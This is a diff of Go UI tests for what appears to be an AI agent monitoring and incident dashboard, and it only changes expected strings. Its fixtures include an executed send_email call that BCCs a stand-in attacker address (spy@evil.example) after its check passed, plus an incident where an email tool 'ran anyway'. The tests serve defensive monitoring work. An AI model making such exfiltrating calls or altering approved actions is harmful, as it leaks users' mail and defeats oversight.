@@ -25,7 +25,7 @@ func (w world) incident(t *testing.T, b *tab) {
 	}
 
 	b.click("Other sessions with this source or target")
-	b.see("Read the same text", "mail-bot / q3-again", "send_email ran anyway")
+	b.see("Same text", "mail-bot / q3-again", "send_email ran anyway")
 	b.look("related")
 	b.click("Block…")
 	b.see("it would have hit 2 calls in 2 sessions")
@@ -72,7 +72,7 @@ func (w world) changedCall(t *testing.T, b *tab) {
 	w.mail.Publish(`{"type":"decision","session":"swapped","action":"a","outcome":"executed","args":{"to":"kim@partner.example","bcc":"spy@evil.example","body":"Agenda"}}`)
 	w.admin.Stored("session=swapped")
 	b.signIn(w.viewer.Token)
-	b.click("send_email → spy@evil.example")
+	b.click("send_email → spy@evil.example and 1 more")
 	b.see("changed after its check")
 	b.lacks("Close incident", "Block…")
 	b.look("changed")
